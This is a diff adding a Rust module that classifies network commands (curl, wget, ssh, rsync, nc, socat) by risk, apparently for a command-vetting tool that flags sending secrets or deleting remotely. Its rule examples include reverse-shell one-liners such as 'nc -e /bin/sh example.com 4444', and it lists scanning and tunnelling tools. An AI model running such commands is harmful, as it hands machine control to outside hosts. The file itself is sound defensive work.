@@ -1,0 +1,251 @@
+//! Programs that talk to other hosts.
+
+use bstr::{BStr, BString, ByteSlice};
+
+use super::general::{QUERY, READ};
+use super::secrets::SEND;
+use super::shells;
+use crate::rules::Action::*;
+use crate::rules::Reach::*;
+use crate::rules::define::rules;
+use crate::rules::options::{Options, Syntax};
+use crate::rules::paths::table::REMOVE_AWAY;
+use crate::rules::paths::{Change, Depth, Secrecy};
+use crate::rules::reader::Call;
+use crate::rules::table::{Program, always, code};
+use crate::rules::text::{Text, joined, listed};
+
+rules! {
+    LOCAL_REQUEST = dev("network.local", "Sends data to a server on this machine.")
+        .examples(&["curl -X POST localhost:3000/api -d '{}'"]);
+    CONNECT = system("network.send", Shared, "Sends data to another host, which may change something there.")
+        .does(Network)
+        .examples(&["curl -X POST https://example.com/api -d '{}'", "scp README.md host:", "nc example.com 80"]);
+    LOG_IN = system("network.log-in", Shared, "Runs commands on another host.")
+        .does(Network).does(HighRiskTool)
+        .examples(&["ssh db1 uptime"]);
+    DELETE_REQUEST = destroys("network.delete", Shared, "Asks another host to delete something.")
+        .does(Network)
+        .examples(&["curl -X DELETE https://api.example.com/v1/volumes/7", "gh api -X DELETE repos/acme/shop"]);
+    EXPOSE = system("network.expose", Shared, "Opens this machine to others, or probes theirs.")
+        .does(Network).does(HighRiskTool)
+        .examples(&["ngrok http 3000", "nmap example.com"]);
+    REMOTE_SHELL = dangerous("network.remote-shell", Shared, "Hands a shell on this machine to another host.")
+        .does(Network).does(HighRiskTool)
+        .examples(&["nc -e /bin/sh example.com 4444", "socat tcp:example.com:1 exec:sh"]);
+}
+
+pub static PROGRAMS: &[Program] = &[
+    code("curl", curl),
+    code("wget", wget),
+    code("http https xh", httpie),
+    code("ssh autossh mosh", ssh),
+    code("scp rsync", transfer),
+    code("nc ncat netcat socat telnet", socket),
+    code("sftp ftp lftp mail mailx sendmail mutt ssh-copy-id", |call| {
+        let attached = call.options(Syntax::exact("-a= -A=")).values("-a -A");
+        let is_secret = call.input.taint.secret || any_secret(call, &attached);
+        send(call, &[], is_secret);
+    }),
+    code("dig nslookup host ping ping6 whois", |call| if call.taint.secret { call.hit(&SEND) } else { call.hit(&QUERY) }),
+    always("traceroute tracepath mtr ssh-keyscan lynx w3m", &QUERY),
+    always("ngrok cloudflared localtunnel nmap masscan tcpdump tshark", &EXPOSE),
+];
+
+/// Whether a URL or host name is this machine.
+fn is_local(address: &[u8]) -> bool {
+    let rest = address.split_once_str("://").map_or(address, |(_, rest)| rest);
+    let authority = &rest[..rest.find_byteset(b"/?#").unwrap_or(rest.len())];
+    let host = authority.rsplit_str("@").next().unwrap_or_default();
+    let name = host.split_str(":").next().unwrap_or_default();
+    let is_loopback = name.text().parse().is_ok_and(|ip: std::net::Ipv4Addr| ip.is_loopback() || ip.is_unspecified());
+    is_loopback || name == b"localhost" || name.ends_with(b".localhost") || host.starts_with(b"[::1]") || host.starts_with(b":")
+}
+
+fn all_local(addresses: &[&BStr]) -> bool {
+    !addresses.is_empty() && addresses.iter().all(|address| is_local(address))
+}
+
+pub fn send(call: &mut Call, addresses: &[&BStr], is_secret: bool) {
+    match () {
+        () if all_local(addresses) => call.hit(&LOCAL_REQUEST),
+        () => _ = call.note(if is_secret { &SEND } else { &CONNECT }, &joined(addresses)),
+    }
+}
+
+/// Reads files that are about to be sent, and says whether any is secret.
+pub fn any_secret(call: &mut Call, files: &[&BStr]) -> bool {
+    let before = std::mem::take(&mut call.taint.secret);
+    let found = files.iter().any(|file| call.content(file).taint.secret);
+    call.taint.secret = before;
+    found
+}
+
+/// An HTTP request. `data` is what it sends as text, and `files` what it sends from disk.
+fn request(call: &mut Call, urls: &[&BStr], method: Option<&BStr>, data: &[&BStr], files: &[&BStr]) {
+    let has_body = !data.is_empty() || !files.is_empty();
+    let method = method.map_or_else(|| if has_body { "POST" } else { "GET" }.into(), |method| method.text().to_uppercase());
+    // A token in a header is how requests are meant to be made; one in the address or body is not.
+    let is_secret = any_secret(call, files) || (call.taint.secret && urls.iter().chain(data).any(|text| !text.is_known()));
+    match &*method {
+        "DELETE" if !all_local(urls) => _ = call.note(&DELETE_REQUEST, &joined(urls)),
+        "GET" | "HEAD" | "OPTIONS" if !is_secret => call.hit(if all_local(urls) { &READ } else { &QUERY }),
+        _ => send(call, urls, is_secret),
+    }
+    call.taint = crate::rules::reader::Taint { downloaded: true, secret: false };
+}
+
+fn save(call: &mut Call, file: &[u8]) {
+    if let Some(path) = (file != b"-").then(|| call.write(file, Change::Replace)).flatten() {
+        call.made_file(path);
+    }
+}
+
+/// Saves each download under the last part of its address.
+fn save_by_name(call: &mut Call, urls: &[&BStr], change: Change) {
+    for url in urls {
+        let name = Some(url.split_str("?").next().unwrap_or_default().base_name()).filter(|name| !name.is_empty() && name.is_known());
+        if let Some(path) = call.write(name.unwrap_or("index.html".into()), change) {
+            call.made_file(path);
+        }
+    }
+}
+
+fn curl(call: &mut Call) {
+    let syntax = "-X= --request= -d= --data= --data-raw= --data-binary= --data-ascii= --data-urlencode= --json= -F= --form= \
+        -T= --upload-file= -o= --output= --output-dir= -H= --header= -u= --user= -A= --user-agent= -e= --referer= -b= \
+        --cookie= -c= --cookie-jar= -D= --dump-header= -w= --write-out= -m= --max-time= --connect-timeout= --retry= \
+        --retry-delay= -x= --proxy= -K= --config= -E= --cert= --key= --cacert= --url= -r= -C= --resolve= --proto= \
+        --unix-socket= --max-redirs= --limit-rate=";
+    let options = call.options(Syntax::exact(syntax));
+    let urls = [options.operands.clone(), options.values("--url")].concat();
+    let data = options.values("-d --data --data-binary --data-ascii --data-urlencode --json -F --form");
+    let mut files = options.values("-T --upload-file");
+    for text in &data {
+        let value = text.split_once_str("=").map_or(text.as_bytes(), |(_, value)| value);
+        let file = text.strip_prefix(b"@").or(value.strip_prefix(b"@")).or(value.strip_prefix(b"<"));
+        files.extend(file.and_then(|file| file.split_str(";").next()).map(BStr::new));
+    }
+    urls.iter().filter_map(|url| url.strip_prefix(b"file://")).for_each(|file| drop(call.read(file)));
+    let method = options.value("-X --request").or(options.has("-G --get").then_some("GET".into()));
+    request(call, &urls, method, &[data, options.values("--data-raw")].concat(), &files);
+    call.in_folder(options.value("--output-dir"), |call| {
+        options.values("-o --output -D --dump-header -c --cookie-jar").iter().for_each(|file| save(call, file));
+        if options.has("-O --remote-name --remote-name-all") {
+            save_by_name(call, &urls, Change::Replace);
+        }
+    });
+}
+
+fn wget(call: &mut Call) {
+    let syntax = "-O= --output-document= -P= --directory-prefix= -o= -a= -i= -t= -T= -U= -w= -e= -A= -R= -l= --header= \
+        --method= --post-data= --post-file= --body-data= --body-file= --user= --password= --timeout= --tries=";
+    let options = call.options(Syntax::gnu(syntax));
+    let (data, files) = (options.values("--post-data --body-data"), options.values("--post-file --body-file"));
+    request(call, &options.operands, options.value("--method"), &data, &files);
+    match options.value("-O --output-document") {
+        Some(file) => save(call, file),
+        None if options.has("--spider") => {}
+        // wget picks another name rather than replace a file.
+        None => call.in_folder(options.value("-P --directory-prefix"), |call| save_by_name(call, &options.operands, Change::Touch)),
+    }
+}
+
+fn httpie(call: &mut Call) {
+    let options = call.options(Syntax::exact("-a= --auth= -A= -o= --output= -p= --print= --session= --timeout="));
+    let method = options.operand(0).filter(|word| listed("GET HEAD OPTIONS POST PUT PATCH DELETE", word.to_uppercase()));
+    let Some((url, items)) = options.operands_from(usize::from(method.is_some())).split_first() else { return };
+    let data: Vec<_> = items.iter().copied().filter(|item| item.contains(&b'=') && !item.contains_str("==")).collect();
+    let mut files: Vec<_> = items.iter().filter_map(|item| Some(item.split_once_str("@")?.1.as_bstr())).collect();
+    files.extend((!call.input.is_empty()).then_some(BStr::new("-")));
+    request(call, &[url], method, &data, &files);
+    options.values("-o --output").iter().for_each(|file| save(call, file));
+}
+
+fn ssh(call: &mut Call) {
+    let syntax = Syntax::exact("-B= -b= -c= -D= -E= -e= -F= -I= -i= -J= -L= -l= -M? -m= -O= -o= -p= -Q= -R= -S= -W= -w=").leading();
+    let options = call.options(syntax);
+    let Some(host) = options.operand(0).filter(|_| !options.has("-G -V -Q")) else { return };
+    // Options may follow the host too.
+    let command = syntax.parse(options.after(0)).tail(0);
+    for option in options.values("-o") {
+        let pair = option.split_once_str("=").filter(|(name, _)| listed("proxycommand localcommand", name.to_lowercase()));
+        pair.into_iter().for_each(|(_, text)| call.shell(text));
+    }
+    // A forge's `git` account has no shell: this only tests the key.
+    if command.is_empty() && host.starts_with(b"git@") {
+        return call.hit(&QUERY);
+    }
+    call.note(if call.input.taint.secret { &SEND } else { &LOG_IN }, host);
+    match command {
+        [] if call.input.is_empty() => {}
+        [] => call.run_with(&["sh".into()], |scope| scope.go_away()),
+        _ if shells::runs_download(call, &joined(command)) => {}
+        _ => call.shell_with(&joined(command), |scope| scope.go_away()),
+    }
+}
+
+/// The path in `host:path`.
+fn remote_path(word: &BStr) -> Option<&[u8]> {
+    word.split_once_str(":").filter(|(host, _)| !host.contains(&b'/')).map(|(_, path)| path)
+}
+
+fn transfer(call: &mut Call) {
+    let options: Options = call.options(match call.name {
+        "scp" => Syntax::exact("-c= -F= -i= -J= -l= -o= -P= -S="),
+        _ => Syntax::exact(
+            "-e= --rsh= -f= --filter= --exclude= --include= --exclude-from= --include-from= --files-from= --rsync-path= \
+             --chmod= --chown= --link-dest= --backup-dir= --port= --timeout= --bwlimit= --log-file= -T=",
+        ),
+    });
+    let Some((target, sources)) = options.operands.split_last() else { return };
+    let is_remote = |word: &&BStr| remote_path(word).is_some();
+    let local: Vec<_> = sources.iter().copied().filter(|source| !is_remote(source)).collect();
+    if options.operands.iter().any(is_remote) {
+        call.hit(&QUERY);
+    }
+    if sources.is_empty() || (call.name == "rsync" && options.has("-n --dry-run --list-only")) {
+        return;
+    }
+    let deletes = options.has("--delete --del --delete-before --delete-during --delete-delay --delete-after --delete-excluded");
+    if options.has("--remove-source-files") {
+        call.delete_all(&local, Depth::Tree);
+    }
+    if is_remote(target) {
+        let is_secret = any_secret(call, &local);
+        send(call, &[target], is_secret);
+        if deletes {
+            call.note(&REMOVE_AWAY, target);
+        }
+        return;
+    }
+    call.read_all(&local);
+    let is_folder = target.ends_with(b"/") || sources.len() > 1 || super::files::is_folder(call, target);
+    for source in sources {
+        let path = remote_path(source).unwrap_or(source);
+        if is_remote(source) && call.secrecy(path) == Secrecy::Key {
+            call.note(&super::secrets::READ_KEY, source);
+        }
+        let place: BString = if is_folder { [target.as_bytes(), b"/", path.base_name()].concat().into() } else { (*target).into() };
+        let keeps = options.has("--ignore-existing --backup") || (call.name == "rsync" && options.has("-b"));
+        call.write(&place, if keeps { Change::Touch } else { Change::Replace });
+        if deletes {
+            call.delete(&place, Depth::Tree);
+        } else if !is_remote(source) {
+            super::files::overlay(call, source, &place, keeps, &mut 2000);
+        }
+    }
+}
+
+fn socket(call: &mut Call) {
+    let options = call.options(Syntax::exact("-e= -c= --exec= --sh-exec= -w= -p= -s= -i= -q= -x="));
+    let runs = |word: &&BStr| ["exec:", "system:"].iter().any(|start| word.to_lowercase().starts_with_str(start));
+    let host = &options.operands[..options.operands.len().min(1)];
+    match () {
+        () if options.has("-e -c --exec --sh-exec") || options.operands.iter().any(runs) => call.hit(&REMOTE_SHELL),
+        () if options.has("-z") => call.hit(if all_local(host) { &READ } else { &QUERY }),
+        () if options.has("-l --listen") && !call.input.taint.secret => call.hit(&EXPOSE),
+        () => send(call, host, call.input.taint.secret),
+    }
+    call.taint.downloaded = true;
+}
